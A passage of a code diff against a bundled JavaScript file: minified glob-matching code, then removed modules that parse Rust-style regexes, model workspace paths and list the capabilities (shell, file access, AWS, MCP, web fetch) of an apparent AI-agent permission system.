t=e[2]===`?`&&Y(e[3])?6:4,n=e[0]===``&&e[1]===``?e.slice(0,t).map((e,t)=>t===2&&e===`?`?e:this.#O(e)):[];if(n.length&&!n.includes(void 0))return[...n.map(e=>this.#d(e)),...e.slice(t).map(e=>this.parse(e))];if(J(e[0]))return[this.#d(e[0]),...e.slice(1).map(e=>this.parse(e))]}return e.map(e=>this.parse(e))});if(this.set=r.filter(e=>e.indexOf(!1)===-1),this.isWindows)for(let e=0;e<this.set.length;e++){let t=this.set[e];t[0]===``&&t[1]===``&&this.globParts[e][2]===`?`&&(J(t[3])||Y(this.globParts[e][3]))&&(Y(this.globParts[e][3])&&(t[3]=`UNC`),t[2]=`?`)}t.noext||this.mergeRows(),this.#c=!1,this.set.forEach((e,t)=>{for(let n=0;n<e.length;n++)e[n]===so&&(e[n]=this.parse(this.globParts[t][n]))})}mergeRows(){let e=!0,t=4*this.set.length;for(;e&&t>0;){if(e=!1,this.set.length<2)return;t-=this.set.length;let{keys:n,rekey:r}=this.#p(),i=Math.max(0,...this.set.map(e=>e.length)),a=this.set.length+1;for(let t=0;t<i;t++){let i=/* @__PURE__ */ new Map;this.set.forEach((e,r)=>{if(!(e[t]instanceof ur||e[t]===so)||!da(this.globParts[r][t]))return;let{pre:o,suf:s}=n[r],c=o[t]*a+s[t+1],l=i.get(c);l?l.push(r):i.set(c,[r])});let o=/* @__PURE__ */ new Set;for(let e of i.values()){if(e.length<2)continue;let[n,...i]=e,a=`@(${e.map(e=>this.globParts[e][t]).join(`|`)})`;if(!(a.length>65536||la(a)>256)){this.globParts[n][t]=a,this.set[n][t]=this.parse(a),r(n,t);for(let e of i)o.add(e)}}if(o.size){if(e=!0,this.set=this.set.filter((e,t)=>!o.has(t)),this.globParts=this.globParts.filter((e,t)=>!o.has(t)),this.set.length<2)return;n=n.filter((e,t)=>!o.has(t))}}}}#p(){let e=/* @__PURE__ */ new Map,t=t=>{let n=e.get(t);return n===void 0&&e.set(t,n=e.size),n},n=this.globParts.map(e=>e.map(t)),r=e.size+this.globParts.length,i=Math.max(0,...n.map(e=>e.length)),a=n.map(e=>({pre:[0],suf:Array(e.length+1).fill(0)})),o=[];for(let e=0;e<i;e++){let t=/* @__PURE__ */ new Map;o.push(t),n.forEach((n,i)=>{if(e>=n.length)return;let{pre:o}=a[i],s=o[e]*r+n[e],c=t.get(s);c===void 0&&t.set(s,c=t.size+1),o.push(c)})}for(let e=i-1;e>=0;e--){let t=/* @__PURE__ */ new Map;n.forEach((n,i)=>{if(e>=n.length)return;let{suf:o}=a[i],s=o[e+1]*r+n[e],c=t.get(s);c===void 0&&t.set(s,c=t.size+1),o[e]=c})}return{keys:a,rekey:(e,n)=>{let i=this.globParts[e],{pre:s}=a[e];for(let e=n;e<i.length;e++){let n=o[e],a=s[e]*r+t(i[e]),c=n.get(a);c===void 0&&n.set(a,c=n.size+1),s[e+1]=c}}}}preprocess(e){if(this.pattern.includes(`\\.`))for(let t of e)for(let e=0;e<t.length;e++)ro.test(t[e])&&(t[e]=t[e].replaceAll(`\\`,``));if(this.options.noglobstar)for(let t of e)for(let e=0;e<t.length;e++)t[e]===`**`&&(t[e]=`*`);let{optimizationLevel:t=1}=this.options;return t>=2?(e=this.firstPhasePreProcess(e),e=this.secondPhasePreProcess(e)):e=t>=1?this.levelOneOptimize(e):this.adjascentGlobstarOptimize(e),e}adjascentGlobstarOptimize(e){return e.map(e=>{let t=-1;for(;(t=e.indexOf(`**`,t+1))!==-1;){let n=t;for(;e[n+1]===`**`;)n++;n!==t&&e.splice(t,n-t)}return e})}levelOneOptimize(e){return e.map(e=>{let t=e.length>1&&e[0]===``,n=this.#f(e)+1;return(e=e.reduce((e,t)=>{let r=e[e.length-1];return t===`**`&&r===`**`?e:t===`..`&&e.length>n&&r&&r!==`..`&&r!==`.`&&r!==`**`?(e.pop(),e):(e.push(t),e)},[])).length===0?[``]:t&&e.length===1&&e[0]===``?[``,``]:e})}#m(e){let t=!this.isWindows||!e.includes(`\\`)?`/`:e.includes(`/`)?`both`:`\\`,n=this.#e?0:-1,r=``,i=0,a,o=0,s=!!this.options.dot;e:for(let c=0;c<this.set.length;c++){let l=this.set[c],u=l[l.length-1],d=n!==-1&&this.#o[c]&&u!==U;if(d&&n===0){let s=oo(e,e.length,t);if(i=s+1,(r=e.slice(i))===``&&s>=0){let n=s;for(;n>0&&Q(e.charCodeAt(n-1),t);)n--;o=n===0?0:oo(e,n-1,t)+1,a=e.slice(o,n)}let c=this.#n&&(K(r)||r===``&&a!==void 0&&K(a));n=c?-1:1,d=!c}let f=-1;if(d&&typeof u==`string`&&(f=no(u,r,i,a,o))===-1)continue;if(this.#t){for(let t of this.#i[c])if(!e.includes(t))continue e}if(d&&typeof u==`object`&&(f=no(u,r,i,a,o))===-1)continue;let p=this.#a[c];if(p===`base`&&d)return`yes`;if(p===`tail`&&d){if(this.#n&&Z(e,0,f,!0,t))return`maybe`;if(!Z(e,0,f,s,t))return`yes`}else if(p===`mid`||p===`head`){let n=this.#g(e,l,p===`head`,s,t);if(n!==`no`)return n}else return`maybe`}return`no`}#h(e,t,n){let r=!!this.options.dot,i=e.length;if(n===`head`){if(i<2||!q(t[0],e[0]))return!1;for(let t=1;t<i;t++)if(!X(e[t],r))return!1;return!0}let a=t[1];if(n===`tail`){let t=i-1;if(!q(a,e[t])&&(e[t]!==``||i===1||!q(a,e[--t])))return!1;for(let n=0;n<t;n++)if(!X(e[n],r))return!1;return!0}for(let t=0;t<i;t++){if(q(a,e[t])&&t+1<i){let n=t+1;for(;n<i&&X(e[n],r);)n++;if(n===i)return!0}if(!X(e[t],r))return!1}return!1}#g(e,t,n,r,i){if(this.#n&&Z(e,0,e.length,!0,i))return`maybe`;let a=t[+!n],o=0;for(let t=ao(e,o,i);t!==-1;t=ao(e,o,i)){let s=t+1;for(;s<e.length&&Q(e.charCodeAt(s),i);)s++;if((typeof a==`string`?t-o===a.length&&e.startsWith(a,o):q(a,e.slice(o,t)))&&!Z(e,s,e.length,r,i))return`yes`;if(n||Z(e,o,s,r,i))return`no`;o=s}return`no`}#_(e){let t=eo;return t?.f===e&&t.isWindows===this.isWindows&&t.preserveMultipleSlashes===this.preserveMultipleSlashes&&t.normalize===this.#r?t:void 0}#v(e){let{isWindows:t,preserveMultipleSlashes:n}=this,r=this.#k(t?e.split(`\\`).join(`/`):e),i=this.#r;return i&&(r=r.map(e=>e.normalize(i))),eo={f:e,isWindows:t,preserveMultipleSlashes:n,normalize:i,parts:r}}#y(e,t){return this.isWindows&&t===2&&e[t]===`.`&&e[0]===``&&e[1]===``}#b(e){let t=[...e],n=!1;do{if(n=!1,!this.preserveMultipleSlashes){for(let e=1;e<t.length-1;e++){let r=t[e];e===1&&r===``&&t[0]===``||this.#y(t,e)||(r===`.`||r===``)&&(n=!0,t.splice(e,1),e--)}t[0]===`.`&&t.length===2&&(t[1]===`.`||t[1]===``)&&(n=!0,t.pop())}let e=this.#f(t)+1,r=e;for(;(r=t.indexOf(`..`,r+1))!==-1;){let i=t[r-1];i&&i!==`.`&&i!==`..`&&(n=!0,t.splice(r-1,2),r=Math.max(r-2,e))}}while(n);return t.length===0?[``]:e.length>1&&e[0]===``&&t.length===1&&t[0]===``?[``,``]:t}firstPhasePreProcess(e){let t=R(this.options.braceExpandMax)??L,n=0,r=!1;do{r=!1;for(let i of e){let a=i.length>1&&i[0]===``,o=-1;for(;(o=i.indexOf(`**`,o+1))!==-1;){let a=o;for(;i[a+1]===`**`;)a++;a>o&&i.splice(o+1,a-o);let s=i[o+1],c=i[o+2],l=i[o+3];if(s!==`..`||!c||c===`.`||c===`..`||!l||l===`.`||l===`..`)continue;let u=i.length-1;if(e.length>=t||n+u>1e6)throw RangeError(`optimizationLevel 2: too many patterns from '**/..'`);r=!0,i.splice(o,1);let d=i.slice(0);d[o]=`**`,n+=u,e.push(d),o--}if(!this.preserveMultipleSlashes){for(let e=1;e<i.length-1;e++){let t=i[e];e===1&&t===``&&i[0]===``||this.#y(i,e)||(t===`.`||t===``)&&(r=!0,i.splice(e,1),e--)}i[0]===`.`&&i.length===2&&(i[1]===`.`||i[1]===``)&&(r=!0,i.pop())}let s=this.#f(i)+1,c=s;for(;(c=i.indexOf(`..`,c+1))!==-1;){let e=i[c-1];if(e&&e!==`.`&&e!==`..`&&e!==`**`){r=!0;let e=c===1&&i[c+1]===`**`?[`.`]:[];i.splice(c-1,2,...e),i.length===0&&i.push(``),c=Math.max(c-2,s)}}a&&i.length===1&&i[0]===``&&i.push(``)}}while(r);return e}secondPhasePreProcess(e){let t=/* @__PURE__ */ new Set,n=e.filter(e=>{let n=e.join(`/`);return!t.has(n)&&(t.add(n),!0)}),r=/* @__PURE__ */ new Map;for(let e of n){let t=[];for(let n=0;n<e.length;n++)e[n]===`*`&&t.push(n);t.length&&r.set(t.join(`,`),t)}return!r.size||n.length*r.size>1e5?n:n.filter(e=>{for(let n of r.values()){if(n[n.length-1]>=e.length)continue;let r=[...e],i=!0,a=!1;for(let t of n){let n=e[t];if(n!==`*`){if(!this.#x(n)){i=!1;break}r[t]=`*`,a=!0}}if(i&&a&&t.has(r.join(`/`)))return!1}return!0})}#x(e){if(!e||e===`**`)return!1;if(!this.#r&&!e.includes(`.`))return!0;if(this.#r||/[\\[(]/.test(e)){let t=ca(e,!!this.options.noext);if(t===void 0)return!1;e=this.#d(t)}return X(e,!!this.options.dot)}parseNegate(){if(this.nonegate)return;let e=this.pattern,t=!1,n=0;for(let r=0;r<e.length&&e.charAt(r)===`!`;r++)t=!t,n++;n&&(this.pattern=e.slice(n)),this.negate=t}#S(e,t,n,r){let i=0,a=0,o=this.isWindows?io(t):-1,s=o===-1?-1:io(n);if(s!==-1){let e=n[s],r=n[s+1];typeof e!=`string`||typeof r!=`string`?(i=o,a=s):t[o].toLowerCase()===e.toLowerCase()&&t[o+1].toLowerCase()===r.toLowerCase()&&(i=o+2,a=s+2)}else if(this.isWindows){let t=typeof e[0]==`string`&&/^[a-z]:$/i.test(e[0]),r=!t&&e[0]===``&&e[1]===``&&e[2]===`?`&&/^[a-z]:$/i.test(e[3]),o=typeof n[0]==`string`&&/^[a-z]:$/i.test(n[0]),s=!o&&n[0]===``&&n[1]===``&&n[2]===`?`&&typeof n[3]==`string`&&/^[a-z]:$/i.test(n[3]),c=r?3:t?0:void 0,l=s?3:o?0:void 0;if(typeof c==`number`&&typeof l==`number`){let[t,r]=[e[c],n[l]];t.toLowerCase()===r.toLowerCase()&&(a=l+1,i=c+1)}}return e=t,n.includes(U)?this.#C(e,n,r,i,a):this.#E(e,n,r,i,a)}#C(e,t,n,r,i){let{head:a,body:o,tail:s,segments:c}=this.#w(t,n,i);if(a.length){let t=r+a.length;if(!this.#E(e,a,n,r,0,t))return!1;r+=a.length,i+=a.length}let l=0;if(s.length){if(s.length+r>e.length)return!1;let t=e.length-s.length;if(this.#E(e,s,n,t,0))l=s.length;else{if(e[e.length-1]!==``||r+s.length===e.length||(t--,!this.#E(e,s,n,t,0)))return!1;l=s.length+1}}if(!o.length){let t=!!l;for(let n=r;n<e.length-l;n++){let r=String(e[n]);if(t=!0,r===`.`||r===`..`||!this.options.dot&&r.startsWith(`.`))return!1}return n||t}return!!this.#T(e,c,e.length-l,r,0,n,0,!!l,Array(c.length).fill(-1))}#w(e,t,n){let r=this.#u.get(e);r||(r=[],this.#u.set(e,r));let i=n*2+ +!!t,a=r[i];if(a)return a;let o=e.indexOf(U,n),s=e.lastIndexOf(U),c=e.slice(n,o),l=e.slice(o+1,t?void 0:s),u=t?[]:e.slice(s+1),d=[[[],0]],f=d[0],p=0,m=[0];for(let e of l)e===U?(m.push(p),f=[[],0],d.push(f)):(f[0].push(e),p++);d.forEach((e,t)=>{e[1]=p-m[t]});let h={head:c,body:l,tail:u,segments:d};return r[i]=h,h}#T(e,t,n,r,i,a,o,s,c){let l=t[i];if(!l){if(a)return r>=n||r===n-1&&e[r]===``;for(let t=r;t<n;t++){s=!0;let n=e[t];if(n===`.`||n===`..`||!this.options.dot&&n.startsWith(`.`))return!1}return s}let[u,d]=l,f=a?n:n-d;for(;r<=f;){if(r<=c[i])return!1;if(c[i]=r,this.#E(e,u,a,r,0,r+u.length)&&o<this.maxGlobstarRecursion){let l=this.#T(e,t,n,r+u.length,i+1,a,o+1,s,c);if(l!==!1)return l}if(r===f)break;let l=e[r];if(l===`.`||l===`..`||!this.options.dot&&l.startsWith(`.`))return!1;r++}return a||null}#E(e,t,n,r,i,a=e.length){let o,s,c,l;for(o=r,s=i,l=Math.min(a,e.length),c=t.length;o<l&&s<c;o++,s++){let r=t[s],i=e[o];if(r===!1||r===U)return!1;if(!q(r,i))return n&&i===``&&o>0&&o===e.length-1}if(o===l&&s===c)return!0;if(o===l)return n;if(s===c)return o===l-1&&e[o]===``;throw Error(`wtf?`)}braceExpand(){return G(this.pattern,this.options)}#D(){let{pattern:e}=this;if(this.options.nobrace)return this.braceExpand();let t=57344;for(;e.includes(String.fromCharCode(t));)if(++t>63743)return this.braceExpand();let n=String.fromCharCode(t),r=!1,i=e.replace(ia,(e,t,i)=>{let a=Number(t),o=Number(i);return!Number.isSafeInteger(a)||!Number.isSafeInteger(o)||Math.abs(a-o)+1<100?e:(r=!0,`${n}${t}..${i}${n}`)});if(!r)return this.braceExpand();let a=G(i,this.options);for(let e of a)for(let t of e.split(`/`)){let e=t.indexOf(`[`);if(e!==-1&&e<t.lastIndexOf(n)||!this.options.noext&&aa(t,n))return this.braceExpand()}return this.#l=n,a}#O(e){let t=this.#l;return t&&e.includes(t)?void 0:ca(e,!!this.options.noext)}parse(e){F(e);let t=this.options;if(e===`**`)return U;if(e===``)return``;let{nocase:n,nocaseMagicOnly:r,noext:i=!1,dot:a,normalize:o}=t,s=this.#O(e);if(s!==void 0){let e=this.#d(s);if(!n||r||e.toUpperCase()===e.toLowerCase())return e}if(this.#c)return so;let c=this.#s.get(e);return c||(i||ua(e),c=new ur(e,{nocase:n,noext:i,dot:a,normalize:o,...this.#l&&{rangeMark:this.#l}}),this.#s.set(e,c)),c}#k(e){return this.preserveMultipleSlashes?e.split(`/`):this.isWindows&&/^\/\/[^/]+/.test(e)?[``,...e.split(/\/+/)]:e.split(/\/+/)}match(e,t=this.partial){if(this.comment)return!1;if(this.empty)return e===``;if(e===`/`&&t)return!0;let n=this.options,r=this.#_(e);if(!r){if(!t&&!this.#r&&(this.#e||this.#t)&&to!==e){to=e;let t=this.#m(e);if(t===`no`)return!n.flipNegate&&this.negate;if(t===`yes`)return n.flipNegate?!0:!this.negate}r=this.#v(e)}let i=r.parts,a=this.#n?r.resolved??=this.#b(i):i,o=this.set,s=i[i.length-1];if(!s)for(let e=i.length-2;!s&&e>=0;e--)s=i[e];let c=t&&n.matchBase&&(!this.negate||n.flipNegate);for(let e=0;e<o.length;e++){let r=o[e],l=t?void 0:this.#a[e],u=c&&r.length===1&&r[0]!==``;if(!t&&r.length===1&&r[0]===``?a.length===1&&a[0]===``:u||(l===`base`?q(r[0],s):l?this.#h(a,r,l):n.matchBase&&r.length===1?this.#S([s],[s],r,t):this.#S(i,a,r,t)))return n.flipNegate?!0:!this.negate}return!n.flipNegate&&this.negate}static defaults(e){return z.defaults(e).Minimatch}};z.Minimatch=$,z.escape=dr,z.unescape=I;
+//# sourceMappingURL=index.min.js.map
 ;// CONCATENATED MODULE: ./lib/src/patterns/reader.js
 
 
@@ -49849,986 +49133,6 @@ class Reader {
     }
 }
 
-;// CONCATENATED MODULE: ./lib/src/patterns/regex-class.js
-
-
-
-
-const CONTROLS = new Map(Object.entries({ a: 7, f: 12, t: 9, n: 10, r: 13, v: 11 }));
-const PERL_CLASSES = new Map(Object.entries({ d: () => unicodeClass('\\p{Nd}'), s: () => WHITE_SPACE, w: wordCharacters }));
-const HEX_DIGITS = new Map(Object.entries({ x: /[\da-f]{2}/iy, u: /[\da-f]{4}/iy, U: /[\da-f]{8}/iy }));
-const GENERAL_CATEGORY = /^(L[lmotu]?|M[cen]?|N[dlo]?|P[cdefios]?|S[ckmo]?|Z[lps]?|C[cf])$/;
-const UNCLOSED = 'a `[` is never closed';
-function readHex(reader, fixedWidth) {
-    const digits = reader.read(/\{([\da-f]+)\}/iy)?.[1] ?? reader.read(fixedWidth)?.[0];
-    const point = parseInt(digits ?? '', 16);
-    if (!has(ANY_CHARACTER, point))
-        throw new InvalidPattern('a hexadecimal escape names no character');
-    return point;
-}
-function readProperty(reader) {
-    const name = reader.skip('{') ? reader.read(/([^}]*)\}/y)?.[1] : reader.next();
-    if (name === undefined)
-        throw new InvalidPattern('a `\\p{` is never closed');
-    if (!GENERAL_CATEGORY.test(name))
-        throw new UnprovablePattern('it names a Unicode property');
-    return unicodeClass(`\\p{${name}}`);
-}
-/** What follows a backslash: a code point or a class. */
-function readEscape(reader, ignoreCase) {
-    const letter = reader.next('it ends in a backslash');
-    const lower = letter.toLowerCase();
-    if (letter > '\x7f')
-        throw new InvalidPattern('a backslash stands before a character that has no escape');
-    const property = lower === 'p' ? readProperty(reader) : undefined;
-    const members = property && ignoreCase ? anyCase(property) : (property ?? PERL_CLASSES.get(lower)?.());
-    if (members)
-        return letter === lower ? members : allBut(members);
-    const width = HEX_DIGITS.get(letter);
-    if (width)
-        return readHex(reader, width);
-    if (/\d/.test(letter))
-        throw new InvalidPattern('backreferences are not supported');
-    const point = CONTROLS.get(letter) ?? (/[a-z<>]/i.test(letter) ? undefined : codePoint(letter));
-    if (point === undefined)
-        throw new InvalidPattern(`\`\\${letter}\` is not an escape`);
-    return point;
-}
-const readMember = (reader, ignoreCase) => reader.skip('\\') ? readEscape(reader, ignoreCase) : codePoint(reader.next(UNCLOSED));
-function readItem(reader, ignoreCase, depth) {
-    const fold = (set) => (ignoreCase ? anyCase(set) : set);
-    const start = reader.at;
-    const [, negation, name = ''] = reader.read(/\[:(\^?)(\w+):\]/y) ?? [];
-    const posix = POSIX_CLASSES.get(name);
-    if (posix)
-        return negation ? allBut(fold(posix)) : fold(posix);
-    reader.at = start;
-    if (reader.skip('['))
-        return readClass(reader, ignoreCase, depth + 1);
-    const first = readMember(reader, ignoreCase);
-    if (!reader.read(/-(?![\]-])/y))
-        return typeof first === 'number' ? fold(charSet([[first, first]])) : first;
-    const last = readMember(reader, ignoreCase);
-    if (typeof first !== 'number' || typeof last !== 'number')
-        throw new InvalidPattern('a range starts or ends with a class');
-    if (first > last)
-        throw new InvalidPattern('a range runs backwards');
-    return fold(common(ANY_CHARACTER, charSet([[first, last]])));
-}
-const OPERATORS = new Map([
-    ['&&', common],
-    ['--', minus],
-    ['~~', (a, b) => join(minus(a, b), minus(b, a))],
-]);
-/** A class in Rust's syntax, from just after its `[`. */
-function readClass(reader, ignoreCase, depth) {
-    enforce('nesting', depth);
-    const negated = reader.skip('^');
-    const leading = reader.read(/-+|\]/y)?.[0];
-    let items = leading ? [charSet([[codePoint(leading), codePoint(leading)]])] : [];
-    let finish = (right) => right;
-    while (!reader.skip(']')) {
-        const operator = OPERATORS.get(reader.read(/&&|--|~~/y)?.[0] ?? '');
-        if (operator) {
-            const left = finish(join(...items));
-            finish = (right) => operator(left, right);
-            items = [];
-        }
-        else
-            items.push(readItem(reader, ignoreCase, depth));
-    }
-    const members = finish(join(...items));
-    return negated ? allBut(members) : members;
-}
-
-;// CONCATENATED MODULE: ./lib/src/patterns/regex.js
-
-
-
-
-
-
-const ASSERTIONS = Object.entries({
-    A: 'start',
-    z: 'end',
-    'b{start}': 'wordStart',
-    'b{end}': 'wordEnd',
-    b: 'boundary',
-    B: 'noBoundary',
-    '<': 'wordStart',
-    '>': 'wordEnd',
-});
-/** The syntax of Rust's `regex` crate, which JavaScript's parsers misread. */
-class RegexParser {
-    #reader;
-    #groupNames = new Set();
-    #flags = new Set(['s']);
-    constructor(source) {
-        this.#reader = new Reader(source);
-    }
-    parse() {
-        const branches = this.#branches(0);
-        if (!this.#reader.done)
-            throw new InvalidPattern('a `)` closes nothing');
-        return branches;
-    }
-    #branches(depth) {
-        enforce('nesting', depth);
-        const branches = [this.#sequence(depth)];
-        while (this.#reader.skip('|'))
-            branches.push(this.#sequence(depth));
-        return branches;
-    }
-    #sequence(depth) {
-        const reader = this.#reader;
-        const parts = [];
-        while (!reader.done && !reader.sees('|') && !reader.sees(')')) {
-            let part = this.#atom(depth);
-            if (part === undefined)
-                continue;
-            for (let count, level = depth; (count = this.#count()); level++) {
-                enforce('nesting', level);
-                part = repeat(sequence(part), ...count);
-                enforce('patternStates', part.size);
-            }
-            parts.push(part);
-        }
-        return sequenceOf(parts);
-    }
-    #count() {
-        const reader = this.#reader;
-        const symbol = reader.read(/([*+?])\??/y)?.[1];
-        if (symbol)
-            return [symbol === '+' ? 1 : 0, symbol === '?' ? 1 : Infinity];
-        if (!reader.sees('{'))
-            return undefined;
-        const [, min, comma, max] = reader.read(/\{\s*(\d+)\s*(?:(,)(?:\s*(\d+)\s*)?)?\}\??/y) ?? [];
-        if (min === undefined)
-            throw new InvalidPattern('a `{` does not start a count; write `\\{` for a brace');
-        const most = comma ? Number(max ?? Infinity) : Number(min);
-        if (Number(min) > most)
-            throw new InvalidPattern('a count runs backwards');
-        return [Number(min), most];
-    }
-    /** Undefined for a group that only sets flags. */
-    #atom(depth) {
-        const character = this.#reader.next();
-        switch (character) {
-            case '(':
-                return this.#group(depth + 1);
-            case '[':
-                return chars(readClass(this.#reader, this.#flags.has('i'), depth));
-            case '.':
-                return chars(this.#flags.has('s') ? ANY_CHARACTER : allBut(oneOf('\n')));
-            case '^':
-                return assert(this.#flags.has('m') ? 'lineStart' : 'start');
-            case '$':
-                return assert(this.#flags.has('m') ? 'lineEnd' : 'end');
-            case '\\':
-                return this.#escape();
-            default:
-                if ('*+?{'.includes(character))
-                    throw new InvalidPattern(`a \`${character}\` repeats nothing`);
-                return this.#literal(character);
-        }
-    }
-    #literal(character) {
-        return this.#flags.has('i') ? chars(anyCase(single(codePoint(character)))) : character;
-    }
-    #escape() {
-        if (this.#reader.read(/b\{(start|end)-half\}/y))
-            throw new UnprovablePattern('it uses half a word boundary');
-        const assertion = ASSERTIONS.find(([spelling]) => this.#reader.skip(spelling));
-        if (assertion)
-            return assert(assertion[1]);
-        const escaped = readEscape(this.#reader, this.#flags.has('i'));
-        return typeof escaped === 'number' ? this.#literal(String.fromCodePoint(escaped)) : chars(escaped);
-    }
-    #group(depth) {
-        const reader = this.#reader;
-        const outerFlags = this.#flags;
-        if (reader.read(/\?<?[=!]/y))
-            throw new InvalidPattern('look-ahead and look-behind are not supported');
-        const name = reader.read(/\?P?<([\p{Alphabetic}_][\p{Alphabetic}\p{N}_.[\]]*)>/uy)?.[1];
-        if (name !== undefined) {
-            if (this.#groupNames.has(name))
-                throw new InvalidPattern('two groups have one name');
-            this.#groupNames.add(name);
-        }
-        else if (reader.skip('?') && this.#readFlags() === ')')
-            return undefined;
-        const branches = this.#branches(depth);
-        if (!reader.skip(')'))
-            throw new InvalidPattern('a `(` is never closed');
-        this.#flags = outerFlags;
-        return choice(...branches);
-    }
-    #readFlags() {
-        const [, on = '', off = '', end] = this.#reader.read(/([imsUuxR]*)(?:-([imsUuxR]+))?([:)])/y) ?? [];
-        const named = on + off;
-        if (end === undefined || new Set(named).size < named.length || (named === '' && end === ')')) {
-            throw new InvalidPattern('`(?` is followed by no known flag');
-        }
-        if (/[xR]/.test(on) || off.includes('u'))
-            throw new UnprovablePattern('it uses the `x`, `R` or `-u` flag');
-        this.#flags = new Set([...this.#flags, ...Array.from(on)].filter((flag) => !off.includes(flag)));
-        return end;
-    }
-}
-/** The strings in which a Rust regex finds a match, with a dot that matches a newline. */
-function parseRegex(source) {
-    const branches = new RegexParser(source).parse().map((branch) => {
-        const items = branch.kind === 'sequence' ? [...branch.items] : [branch];
-        // Dropping outer anchors makes `^git .*$` the same object as the wildcard `git *`.
-        if (items[0] === assert('start'))
-            items.shift();
-        else
-            items.unshift(ANY_TEXT);
-        if (items.at(-1) === assert('end'))
-            items.pop();
-        else
-            items.push(ANY_TEXT);
-        return sequenceOf(items);
-    });
-    return choice(...branches);
-}
-/** A regex that must match the whole string, for the project's own tables. */
-const wholeRegex = (source) => parseRegex(`^(?:${source})$`);
-
-;// CONCATENATED MODULE: ./lib/src/access/paths.js
-
-
-
-// Where the workspace and the home folder lie is unknown, so the model gives them places named by noncharacters.
-// Absolute, relative and `..` patterns then compare with no special cases.
-const WORKSPACE = '/\uFDD0/\uFDD1/\uFDD2/\uFDD3';
-const HOME = '/\uFDD4/\uFDD5';
-const PLACE_NAMES = '\uFDD0-\uFDD5';
-/** The folders that a path can start from, each with the way to write it. */
-const ROOTS = new Map([
-    [WORKSPACE, '.'],
-    [external_node_path_namespaceObject.posix.resolve(WORKSPACE, '..'), '..'],
-    [external_node_path_namespaceObject.posix.resolve(WORKSPACE, '../..'), '../..'],
-    [external_node_path_namespaceObject.posix.resolve(WORKSPACE, '../../..'), '../../..'],
-    [HOME, '~'],
-]);
-/** A path or a glob, from the workspace, as the model holds it. */
-const modelPath = (path) => external_node_path_namespaceObject.posix.resolve(WORKSPACE, path.replace(/^~(?=\/|$)/, HOME));
-function displayPath(path) {
-    for (const [root, name] of ROOTS) {
-        if (path === root)
-            return name;
-        if (path.startsWith(`${root}/`))
-            return (name + path.slice(root.length)).replace(/^\.\/(?!~)/, '');
-    }
-    return path;
-}
-/** A path with everything below it. */
-const subtree = (path) => anyOf([exactly(path), matching(`${path}/`, ANY_TEXT)]);
-const IN_WORKSPACE = subtree(WORKSPACE);
-const OUTSIDE_WORKSPACE = not(IN_WORKSPACE);
-
-;// CONCATENATED MODULE: ./lib/src/access/capabilities.js
-
-
-
-
-const GAP = '\uFDEF';
-const BETWEEN_WORDS = new RegExp(`(?<=\\w|^)${GAP}(?=[\\w-]|$)`, 'g');
-const fillWith = (...words) => (text) => words.map((word) => text.replaceAll(GAP, word));
-const regex = (source) => lazy(() => matching(wholeRegex(source)));
-function kind(domain, readable, more = {}) {
-    const same = (text) => text;
-    return {
-        domain: regex(domain),
-        readable: regex(readable),
-        fill: fillWith('example', ''),
-        parse: same,
-        display: same,
-        ...more,
-    };
-}
-const ROOT = `(${[...ROOTS.keys()].join('|')})`;
-const NAME_CHARACTER = `[^/\\x00${PLACE_NAMES}]`;
-const SEGMENT = `/(\\.?[${NAME_CHARACTER}--.]${NAME_CHARACTER}*|\\.\\.${NAME_CHARACTER}+)`;
-const READABLE_PATH = `${ROOT}?(/(\\.env[a-z.]*|\\.[a-z]{3}[a-z]*/[A-Za-z]|[A-Za-z_])([A-Za-z0-9_.-]*[A-Za-z0-9])?)+`;
-const pathKind = (domain) => kind(domain, READABLE_PATH, { parse: modelPath, display: displayPath });
-const READ_PATH = pathKind(`/|${ROOT}|${ROOT}?(${SEGMENT})+`);
-const WRITE_PATH = pathKind(`${ROOT}?(${SEGMENT})+`);
-/** One simple command: an operator occurs only inside quotes or a substitution. */
-const WORD_PIECE = String.raw `([^ \t\n;&|<>()'"\x60\\]|\\.|'[^']*'|\$'([^'\\]|\\.)*'|"([^"\\]|\\.)*"|[$<>=]\(.*\)|\x60.*\x60|\$\{.*\})`;
-const PLAIN_PIECE = String.raw `([!-~--[;&|<>()'"\x60\\#]]|'[ -&(-~]*'|"[ -~--["\\\x60]]*"|[$<]\([a-z]+\)|\x60[a-z]+\x60)`;
-const COMMAND = kind(`${WORD_PIECE}([ \\t]*${WORD_PIECE})*`, '[a-zA-Z./~][a-zA-Z0-9_./~=-]*( [a-zA-Z0-9_./~=:@+,-]+)*', {
-    wellFormed: regex(`[a-z]${PLAIN_PIECE}*( ${PLAIN_PIECE}+)*`),
-    fill: (text) => [text.replace(BETWEEN_WORDS, ' '), text].flatMap(fillWith('example', ' example', ' example ', '')),
-});
-const capabilities_URL = kind(String.raw `[a-zA-Z][a-zA-Z0-9+.-]*://([^/?#]*@)?[^/?#@:\s]*(:[0-9]*)?([/?#].*)?`, String.raw `https://[a-z][a-z0-9-]*(\.[a-z][a-z0-9-]*)+/[a-zA-Z0-9/?=._-]*`, { parse: (text) => (text.includes('://') ? text : `https://${text}`) });
-const NAME = kind('.+', '[a-z]([a-z0-9_/-]*[a-z0-9])?');
-const MCP_TOOL = kind('[^/]+/.+', '[a-zA-Z][a-zA-Z0-9_.-]*/[a-zA-Z]([a-zA-Z0-9_-]*[a-zA-Z0-9])?', {
-    parse: (text) => text.replace(/^@/, ''),
-});
-const AWS_CALL = kind('[^:]+:[^:]+', '[a-z][a-z0-9-]+:[a-z]+(-[a-z]+)*');
-const HOST = kind('[^/A-Z\\s]+', '[a-z]+(\\.[a-z]+)+', { parse: (text) => text.toLowerCase() });
-/** For a capability that is all or nothing. */
-const WHOLE = '*';
-const NO_RESOURCE = {
-    ...NAME,
-    domain: () => exactly(WHOLE),
-    readable: () => exactly(WHOLE),
-    parse: () => WHOLE,
-};
-const can = (resource, verb, more = verb.replace(' ', ' more ')) => ({
-    resource,
-    verb,
-    more,
-});
-const canAlways = (verb) => can(NO_RESOURCE, verb, verb);
-const CAPABILITIES = {
-    shell: can(COMMAND, 'run commands'),
-    fs_write: can(WRITE_PATH, 'write files'),
-    fs_read: can(READ_PATH, 'read files'),
-    code_edit: can(WRITE_PATH, 'edit files with the code tool'),
-    grep: can(READ_PATH, 'search files'),
-    code_search: can(READ_PATH, 'read files with the code tool'),
-    glob: can(READ_PATH, 'list files'),
-    aws: can(AWS_CALL, 'make AWS calls'),
-    mcp: can(MCP_TOOL, 'call MCP tools'),
-    web_fetch: can(capabilities_URL, 'fetch URLs'),
-    web_search: canAlways('search the web'),
-    subagent: can(NAME, 'start agents'),
-    skill: can(NAME, 'use skills'),
-    power: can(NAME, 'use powers'),
